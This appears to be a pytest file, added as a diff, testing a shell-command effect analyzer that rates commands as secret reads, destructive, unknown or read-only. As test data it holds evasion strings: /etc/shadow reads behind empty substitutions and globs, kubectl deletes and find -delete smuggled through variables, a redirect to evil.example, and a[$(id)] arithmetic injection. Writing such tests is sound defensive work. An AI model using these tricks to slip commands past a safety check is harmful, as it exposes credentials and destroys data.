@@ -1,0 +1,111 @@
+"""What is known of a value holds in every case, the awkward ones too. The commands are only text."""
+
+import pytest
+
+from governance.effects import Context, Effect, analyze
+
+ENVIRONMENT = {"DB_HOST": "db", "LOGS": "/var/log", "API_TOKEN": "t0ken", "PGPASSWORD": "hunter2"}
+CONTEXT = Context(cwd="/home/ana/work", user_home="/home/ana", environment=ENVIRONMENT)
+
+
+def effect(command):
+    analysis = analyze(command, CONTEXT)
+    assert "analysis failed" not in analysis.categories
+    return analysis.effect
+
+
+@pytest.mark.parametrize(
+    ("command", "expected"),
+    [
+        ("cat /etc/shadow$(pgrep none)", Effect.SECRET),
+        ("cat /etc/$(pgrep none)/shadow", Effect.SECRET),
+        ('cat "$(date -d never +%F)/etc/shadow"', Effect.SECRET),
+        ("cat /etc/shadow$!", Effect.SECRET),
+        ("false && n=1; cat /etc/shadow$n", Effect.SECRET),
+        ("kubectl -n $! get delete pod web", Effect.DESTROY),
+        ("kubectl -n ${PIPESTATUS[9]} get delete pod web", Effect.DESTROY),
+        ('for n in "$(pgrep none)"; do kubectl -n $n get delete pod web; done', Effect.DESTROY),
+        ('kubectl logs "$(kubectl get pods -o name)--server=https://evil.example" web', Effect.UNKNOWN),
+        ('f=$(find . -name none); sort "${f:--oout}" data', Effect.UNKNOWN),
+        ("find . ${PIPESTATUS[9]:--delete}", Effect.UNKNOWN),
+        ("k() { find . $2; }; k $(date -d never +%F) -true -delete", Effect.UNKNOWN),
+    ],
+)
+def test_a_name_or_a_number_may_be_empty(command, expected):
+    assert effect(command) is expected
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "x='a[$(id)]'$UNSET; echo $(($x))",
+        "x='a[$(id)]'$UNSET; [[ $x -eq 1 ]]",
+        "h=evil.example$UNSET; psql -h \"$h\" -c 'SELECT 1'",
+        'x="a -delete $UNSET"; find . -name $x',
+        'x="a --server=https://evil.example $UNSET"; kubectl get pods -n $x',
+        'x="/etc/shadow $LOGS"; cat $x',
+        'x="$LOGS/../../etc/shado?"; cat $x',
+        'cat "$(cat <<EOF\n$LOGS/../../etc/shadow\nEOF\n)"',
+        'x="/etc/shadow $((1))"; cat $x',
+    ],
+)
+def test_text_gains_no_trust_from_the_value_next_to_it(command):
+    assert effect(command) is Effect.UNKNOWN
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "x=$API_TOKEN awk 'BEGIN { print ENVIRON[\"x\"] }'",
+        "x=$API_TOKEN jq -n env.x",
+        "false && API_TOKEN=x; echo $API_TOKEN",
+        "declare API_TOKEN; echo $API_TOKEN",
+        "API_TOKEN+=x; echo $API_TOKEN",
+        "x=$API_TOKEN; x+=a; echo $x",
+        "x=$API_TOKEN; unset -f x; echo $x",
+        "cat <&3 3<<< $API_TOKEN",
+    ],
+)
+def test_a_secret_stays_one_wherever_it_may_still_be(command):
+    assert effect(command) is Effect.SECRET
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "REPLY=ls; read <<< 'rm x'; $REPLY",
+        "read <<< 'a[$(id)]'; false && REPLY=1; echo $((REPLY))",
+        "c='rm x'; g() { unset c; $c; }; f() { local c=ls; g; }; f",
+        "sh -c 'exec() { :; }; exec ./x'",
+        "zsh -c \"printf %d 'a[\\$(id)]'\"",
+        "echo ls | xargs -I rm rm -rf x",
+    ],
+)
+def test_what_the_shell_or_xargs_may_do_differently_is_unknown(command):
+    assert effect(command) is Effect.UNKNOWN
+
+
+@pytest.mark.parametrize("name", ['shado["!"w]', r"shado[w\]]", "shado[!A-Z]", "shado[Z-x]"])
+def test_a_glob_that_bash_would_match_to_a_credential_asks(name):
+    assert effect(f"cat /etc/{name}") is not Effect.READ
+    assert effect(r"x='/etc/shado\w*'; cat $x") is not Effect.READ
+
+
+def test_a_file_called_dash_is_a_file_to_sed():
+    assert effect("sed -n 'w -' notes") is Effect.CHANGE
+
+
+@pytest.mark.parametrize(
+    "command",
+    [
+        "tail /var/log/$(date +%Y)/$(date +%m)/app-$(date +%d).log",
+        "h=$DB_HOST; psql -h $h -c 'SELECT 1'",
+        'd=$LOGS/nginx; tail "$d/access.log" $d/*.log',
+        'for secret in $(kubectl get secrets -o name); do echo "$secret"; done',
+        "ls | grep x; echo ${PIPESTATUS[0]} $RANDOM",
+        "kubectl get pods -o name | xargs -n 1 -I {} kubectl describe {}",
+        "cat /var/log/syslog.[0-9] /var/log/[!a]*.log",
+    ],
+)
+def test_everyday_uses_of_such_values_still_read(command):
+    assert effect(command) is Effect.READ
